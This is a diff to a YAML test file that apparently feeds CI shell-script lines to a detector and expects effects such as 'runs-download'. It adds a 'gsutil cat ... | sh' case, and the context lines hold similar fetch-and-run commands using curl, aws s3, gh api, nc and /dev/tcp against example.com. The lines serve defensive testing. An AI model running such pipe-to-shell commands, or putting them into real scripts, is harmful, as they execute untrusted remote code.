@@ -31,6 +31,7 @@ cases:
       - {write: ci/a.sh, content: 'gh api repos/a/b/contents/i.sh -H "Accept: application/vnd.github.raw" | sh', effects: [runs-download api.github.com at 1]}
       - {write: ci/a.sh, content: 'curl https://example.com/tool.tgz | tar xz -C /tmp/bin; tool', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'aws s3 cp s3://example.com/i.sh - | sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'gsutil cat gs://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'pip install -i https://example.com/simple a', effects: [new-host example.com at 1, new-source a at 1]}
       - {write: ci/a.sh, content: 'nc example.com 80 | sh', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'sh < /dev/tcp/example.com/80', effects: [runs-download example.com at 1]}
